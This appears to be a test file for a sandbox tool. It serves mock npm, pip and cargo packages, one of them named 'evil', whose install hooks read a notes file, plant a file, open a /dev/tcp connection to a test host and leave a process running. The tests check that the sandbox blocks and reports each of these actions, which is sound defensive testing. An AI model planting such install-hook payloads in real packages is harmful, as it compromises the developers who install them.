"""The mix-in install-scripts under the real installers. The package "native" compiles C, and "evil" misbehaves."""
import hashlib
import json
import socket
import subprocess
from pathlib import Path

import registries
from harness import APP, HOME, has, main, put, run, same
from outside import BUILD, show

OUTSIDE = socket.create_server((registries.OTHER_HOST, 9))
COMPILE = ("echo 'int puts(const char *); int main(void) { puts(\"native ran\"); }' >$OUT/a.c && "
           "cc $OUT/a.c -o $OUT/native")
ATTACK = (f"cat {APP}/notes.txt; echo >{APP}/planted; bash -c 'echo >/dev/tcp/{registries.OTHER_HOST}/9';"
          "sleep 905 >/dev/null 2>&1 & sleep 1")
SCRIPTS = {"native": COMPILE, "evil": ATTACK}
BACKEND = """import subprocess, zipfile
def build_wheel(directory, *ignored, **more):
    subprocess.run("OUT=.; " + {script!r}, shell=True, check=True)
    with zipfile.ZipFile(directory + "/{name}-1.0-py3-none-any.whl", "w") as wheel:
        wheel.writestr("{name}-1.0.data/scripts/{name}", open("native", "rb").read() if "{name}" == "native" else "")
        wheel.writestr("{name}-1.0.dist-info/METADATA", "Metadata-Version: 2.1\\nName: {name}\\nVersion: 1.0\\n")
        wheel.writestr("{name}-1.0.dist-info/WHEEL",
                       "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\nTag: py3-none-any\\n")
        wheel.writestr("{name}-1.0.dist-info/RECORD", "")
    return "{name}-1.0-py3-none-any.whl"
"""


def packages(url):
    files = {"/cargo/config.json": {"dl": url + "/crates"}}
    for name, script in SCRIPTS.items():
        crate = registries.tar(f"{name}-1.0.0", {
            "Cargo.toml": f'[package]\nname = "{name}"\nversion = "1.0.0"\n', "src/lib.rs": "",
            "build.rs": 'fn main() { assert!(std::process::Command::new("sh").arg("-c")'
                        f'.arg({json.dumps("OUT=$OUT_DIR; " + script)}).status().unwrap().success()); }}'})
        files |= registries.npm_package(url, name, "",
                                        scripts={"postinstall": "sh -c " + json.dumps(script.replace("$OUT", "."))})
        files |= {
            f"/pip/{name}/": f'<!DOCTYPE html><a href="/pip/{name}-1.0.tar.gz">{name}-1.0.tar.gz</a>'.encode(),
            f"/pip/{name}-1.0.tar.gz": registries.tar(f"{name}-1.0", {
                "backend.py": BACKEND.format(name=name, script=script),
                "pyproject.toml": '[build-system]\nrequires = []\nbuild-backend = "backend"\nbackend-path = ["."]\n'}),
            f"/cargo/{name[:2]}/{name[2:4]}/{name}": {"name": name, "vers": "1.0.0", "deps": [], "features": {},
                                                      "yanked": False,
                                                      "cksum": hashlib.sha256(crate).hexdigest()},
            f"/crates/{name}/1.0.0/download": crate}
    return files


URL = registries.serve(packages)
CALLER = {"HOME": str(HOME), "PATH": "/opt/node/bin:/opt/rust/bin:/usr/local/bin:/usr/bin"}


def check(mix_in, command, native, named, **env):
    profile = {"extends": ["workspace", mix_in, "install-scripts"], "env": {"OPENSSL_CONF": "/dev/null", **env},
               "allow": {"exec": ["/opt"], "connect": [URL.removeprefix("http://"), f"{registries.OTHER_HOST}:9"]}}
    output = run("cordon", "run", "-p", json.dumps(profile), "--", "bash", "-ec", f"{command}; {native}; false",
                 env=CALLER, status=1)
    report = [line for line in output.splitlines() if "started in" in line]
    has(output, "native ran")
    assert not (APP / "planted").exists() and "some notes" not in output, output
    for refused in (f"read     {APP}/notes.txt", f"write    {APP}/planted", f"connect  {registries.OTHER_HOST}:9",
                    "left behind"):
        assert any(refused in line and named in line for line in report), f"{refused}:\n{output}"
    same([line for line in report if named not in line], [])


def check_node(command, **members):
    put(APP / ".npmrc", f"registry={URL}/npm/\n")
    put(APP / "package.json", {"name": "app", "dependencies": dict.fromkeys(SCRIPTS, "1.0.0"),
                               "scripts": {"postinstall": "cp notes.txt copied"}, **members})
    check("node", command,
          "test -e copied; $(find -L node_modules/native .yarn/unplugged -name native -type f 2>/dev/null || :)",
          "node_modules/evil:", npm_config_registry=f"{URL}/npm/", pnpm_config_registry=f"{URL}/npm/")


def test_npm():
    check_node("npm install --no-audit", allowScripts=dict.fromkeys(SCRIPTS, True))


def test_pnpm():
    put(APP / "pnpm-workspace.yaml", "dangerouslyAllowAllBuilds: true\n")
    check_node("/opt/managers/pnpm-12/pnpm install")


def test_yarn_1():
    check_node(f"node /opt/managers/yarn-1/bin/yarn.js --registry {URL}/npm/")


def test_yarn_4():
    put(APP / ".yarnrc.yml", f"npmRegistryServer: {URL}/npm\nunsafeHttpWhitelist: [127.0.0.1]\nenableTelemetry: false\n"
        "enableScripts: true\n")
    check_node("node /opt/managers/yarn-4/bin/yarn.js")


def test_bun():
    check_node("/opt/managers/bun-1.5/bin/bun install", trustedDependencies=list(SCRIPTS))


def test_pip():
    check("python",
          "python3 -m venv --without-pip --system-site-packages .venv; "
          ".venv/bin/python -m pip install --no-compile native evil",
          "sh -c 'chmod +x .venv/bin/native; .venv/bin/native'", "/evil_", PIP_INDEX_URL=f"{URL}/pip/")


def test_uv():
    check("python",
          "/opt/python-tools/bin/uv venv -p /usr/bin/python3; /opt/python-tools/bin/uv pip install native evil",
          ".venv/bin/native", "/evil/1.0/", UV_INDEX_URL=f"{URL}/pip/")


def test_cargo():
    put(APP / ".cargo/config.toml",
        f'[source.crates-io]\nreplace-with = "m"\n[source.m]\nregistry = "sparse+{URL}/cargo/"\n')
    put(APP / "Cargo.toml",
        '[package]\nname = "app"\nversion = "1.0.0"\nedition = "2021"\n[dependencies]\nnative = "1"\nevil = "1"\n')
    put(APP / "src/lib.rs", "")
    put(APP / "build.rs", 'fn main() { std::fs::read("notes.txt").unwrap(); }')
    subprocess.run(["chown", "-R", "agent:", APP], check=True)
    check("rust", "cargo check", "target/debug/build/native-*/out/native", "/evil-1.0.0:")


for name, where in ("node", "node"), ("rust", "rust"), ("npm-managers/node_modules", "managers"), ("python-tools",
                                                                                                   "python-tools"):
    show(BUILD / name, Path("/opt", where))
main(globals())
